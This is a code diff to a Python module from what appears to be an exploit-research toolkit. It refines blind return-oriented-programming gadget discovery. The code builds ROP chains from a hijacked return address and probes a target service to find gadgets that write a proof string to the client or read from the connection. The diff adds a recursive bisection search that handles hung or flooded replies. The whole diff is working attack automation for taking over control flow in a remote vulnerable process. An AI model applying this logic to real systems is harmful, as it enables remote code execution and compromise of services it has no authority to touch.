@@ -7,13 +7,14 @@ three times in a row, is a whole call: the first turn sets the frame pointer, th
 registers or calls, and the third calls. A turn with nonsense in its arguments fails, and returns.
 """
 
-from collections.abc import Callable, Sequence
+from collections.abc import Callable, Iterator, Sequence
 from dataclasses import dataclass, replace
 from functools import cache
 from itertools import permutations
 from typing import Literal, NamedTuple, TypeAlias
 
 from rewritelab.attacks.blind.hijack import Frame, Hijack
+from rewritelab.attacks.victims.doorman import LONGEST_REPLY, Reply
 
 Role: TypeAlias = Literal["descriptor", "data", "size", "-"]
 
@@ -24,6 +25,7 @@ _TURNS = 3
 _ARGUMENTS: tuple[Role, ...] = ("descriptor", "data", "size")
 _PROOF = b"<proof!>"
 _BUFFER_DISTANCE = 1024
+_NO_DESCRIPTOR = 0x7777
 
 
 @dataclass(frozen=True)
@@ -34,6 +36,9 @@ class Gadget:
     """Of the words between the first turn's return address and the second's."""
     framed: bool
     """Whether the arguments are in a frame, and not in saved registers."""
+
+
+_Attempt: TypeAlias = Callable[[Sequence[Gadget]], Reply]
 
 
 class Call(NamedTuple):
@@ -60,59 +65,55 @@ def chain_of(hijack: Hijack, calls: Sequence[Call]) -> list[int]:
         chain[first - 1] = hijack.address_of(second - 1) + hijack.isa.frame_pointer_bias
         chain[third - 1] = hijack.filler
         # An int is the lower half. The upper one keeps descriptor 0 from passing for a number.
-        values = {"descriptor": 1 << 32 | descriptor, "data": data, "size": size}
+        values = {"descriptor": _NO_DESCRIPTOR << 32 | descriptor, "data": data, "size": size}
         chain[first + 1 : second] = [values.get(role, hijack.filler) for role in gadget.roles]
         entry, moved = third, moved + _TURNS * gadget.frame.size
     return chain
 
 
 def try_writing(hijack: Hijack, address: int, frame: Frame) -> Gadget | None:
-    """One probe tries every arrangement of the arguments. If it gets text, each is tried alone."""
+    """Whether the code there can be made to send the client a word of the payload."""
 
-    def payload(gadgets: Sequence[Gadget]) -> bytes:
+    def attempt(gadgets: Sequence[Gadget]) -> Reply:
         proof = hijack.address_of(_length([Call(gadget, 0, 0, 0) for gadget in gadgets]))
         chain = chain_of(hijack, [Call(gadget, 1, proof, len(_PROOF)) for gadget in gadgets])
-        return hijack.payload([*chain, int.from_bytes(_PROOF, "little")])
-
-    # Framed ones first: to code that has a frame, the others are fatal.
-    gadgets = [*_arrangements(address, frame, True), *_arrangements(address, frame, False)]
-    if not hijack.target.probe(payload(gadgets)).text or hijack.speaks(address):
-        return None
+        return hijack.target.probe(hijack.payload([*chain, int.from_bytes(_PROOF, "little")]))
 
     def works(gadget: Gadget) -> bool:
         """Twice in a row, so that it cannot depend on what the worker left in the registers."""
-        return hijack.target.probe(payload([gadget, gadget])).text == 2 * _PROOF
+        return attempt([gadget, gadget]).text == 2 * _PROOF
 
-    return _single_out(gadgets, works)
+    # Framed ones first: to code that has a frame, the others are fatal.
+    gadgets = [*_arrangements(address, frame, True), *_arrangements(address, frame, False)]
+    return _single_out(gadgets, attempt, works)
 
 
 def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> Gadget | None:
-    """The same, with the writer to show whether what the connection said has arrived."""
+    """Whether it can be made to read on from the connection. The writer shows what arrived."""
     buffer, twice = buffer_of(hijack), 2 * _PROOF
 
-    def payload(gadgets: Sequence[Gadget]) -> bytes:
+    def attempt(gadgets: Sequence[Gadget]) -> Reply:
         calls = [Call(gadget, 0, buffer, len(_PROOF)) for gadget in gadgets]
-        return hijack.payload(chain_of(hijack, [*calls, Call(writer, 1, buffer, len(twice))]))
-
-    gadgets = _arrangements(address, frame, writer.framed)
-    # Wrong arrangements may read some of it, to other places.
-    if _PROOF not in hijack.target.probe(payload(gadgets), _PROOF * len(gadgets)).text:
-        return None
+        chain = chain_of(hijack, [*calls, Call(writer, 1, buffer, len(twice))])
+        # Wrong arrangements may read some of it, to other places.
+        return hijack.target.probe(hijack.payload(chain), twice * len(gadgets))
 
     def works(gadget: Gadget) -> bool:
-        arrived = hijack.target.probe(payload([gadget]), twice).text
+        arrived = attempt([gadget]).text
         return arrived.startswith(_PROOF) and arrived != twice
 
-    return _single_out(gadgets, works)
+    return _single_out(_arrangements(address, frame, writer.framed), attempt, works)
 
 
-def _single_out(gadgets: Sequence[Gadget], works: Callable[[Gadget], bool]) -> Gadget | None:
+def _single_out(
+    gadgets: Sequence[Gadget], attempt: _Attempt, works: Callable[[Gadget], bool]
+) -> Gadget | None:
     """The arrangement that works, without its idle words.
 
     Each argument must matter exactly once. Otherwise the call worked by luck, with a value left in
     a register or a sum that 0 does not change, and would fail with other arguments.
     """
-    gadget = next(filter(works, gadgets), None)
+    gadget = next(filter(works, _promising(gadgets, attempt)), None)
     if gadget is None:
         return None
     for n in range(len(gadget.roles)):
@@ -120,6 +121,21 @@ def _single_out(gadgets: Sequence[Gadget], works: Callable[[Gadget], bool]) -> G
         if simpler != gadget and works(simpler):
             gadget = simpler
     return gadget if all(gadget.roles.count(role) == 1 for role in _ARGUMENTS) else None
+
+
+def _promising(gadgets: Sequence[Gadget], attempt: _Attempt) -> Iterator[Gadget]:
+    """One probe tries all arrangements in a row. If the proof shows, each half is tried."""
+    reply = attempt(gadgets)
+    if len(gadgets) == 1:
+        yield from gadgets if _PROOF in reply.text else ()
+    # A long chain can run out of time without being stuck, and a flood can bury the proof.
+    elif _PROOF in reply.text or (_cut_short(reply) and not _cut_short(attempt(gadgets[:1]))):
+        yield from _promising(gadgets[: len(gadgets) // 2], attempt)
+        yield from _promising(gadgets[len(gadgets) // 2 :], attempt)
+
+
+def _cut_short(reply: Reply) -> bool:
+    return reply.hung or len(reply.text) == LONGEST_REPLY
 
 
 def _length(calls: Sequence[Call]) -> int:
